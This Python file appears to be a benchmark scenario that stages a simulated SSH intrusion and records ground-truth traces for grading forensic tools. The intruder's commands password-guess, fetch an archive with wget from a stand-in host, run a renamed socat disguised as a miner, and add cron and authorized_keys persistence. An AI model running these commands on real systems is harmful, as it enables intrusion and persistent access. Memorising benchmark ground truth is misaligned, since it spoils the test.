"""An intruder guesses a password, unpacks a stand-in for a miner, leaves it running, and adds a job and a key."""

import tarfile
from io import BytesIO

from bench.stories.guest.logins import CHORE_FILES, SSHD, Login, try_password
from bench.stories.guest.machine import sh
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.world import CONSOLE_PORT
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

PASSWORD = "teapot2024"
FOLDER, KEYS = "/var/tmp/.x", "/home/dba/.ssh/authorized_keys"
ARCHIVE, MINER = f"{FOLDER}/m.tgz", f"{FOLDER}/kswapd0"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    sh(f"echo dba:{PASSWORD} | chpasswd -c SHA256")
    address, source, pool = stage.address(), stage.address(), stage.address()
    stage.world.files["m.tgz"] = _archive()

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        for user in ("root", "admin", "dba") * 4:
            try_password(address, f"{user}@web1", "123456")
        with Login(address, "dba@web1", PASSWORD) as intruder:
            intruder.type("uname -a; nproc; free -m; w")
            intruder.type(f"mkdir {FOLDER}; cd {FOLDER}; wget -q http://{source}/m.tgz; tar xf m.tgz; rm m.tgz")
            intruder.type(f"setsid -f ./kswapd0 -u OPEN:/etc/hosts,ignoreeof TCP:{pool}:{CONSOLE_PORT} >/dev/null 2>&1")
            intruder.type(f"echo '@reboot {MINER}' | crontab -")
            intruder.type(f"echo 'ssh-ed25519 not-a-real-key' | tee -a {KEYS}")
        site.await_visits(30, 60)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "source": connection(source),
        "wget": process("wget"),
        "archive": file(ARCHIVE),
        "tar": process("tar"),
        "program": file(MINER),
        "miner": Role("process", exe=MINER),
        "pool": connection(pool),
        "crontab": process("crontab"),
        "table": file("/var/spool/cron/crontabs/dba"),
        "tee": process("tee"),
        "keys": file(KEYS),
    }
    mining = [
        Step("login", "shell", SSHD),
        *chain("shell", "wget", "archive"),
        Step("archive", "tar", ("gzip",)),
        *chain("shell", "tar", "program", "miner", "pool"),
        Step("shell", "miner", ("setsid",)),
    ]
    staying = [*chain("shell", "crontab", "table"), *chain("shell", "tee", "keys")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{pool}", [*mining, Step("source", "wget")], entry=("login",), fallback="miner"),
            Trace("forward", f"ip:{address}", [*mining, *staying], cleans_up=True),
        ],
        leftovers=("program", "miner", "table", "keys"),
        by_products=(*CHORE_FILES, FOLDER, ARCHIVE, "/home/dba/.wget-hsts"),
    )


def _archive() -> bytes:
    """Returns an archive that holds socat under the miner's name."""
    with tarfile.open(fileobj=(packed := BytesIO()), mode="w:gz", compresslevel=1, dereference=True) as archive:
        archive.add("/usr/bin/socat", "kswapd0")
    return packed.getvalue()
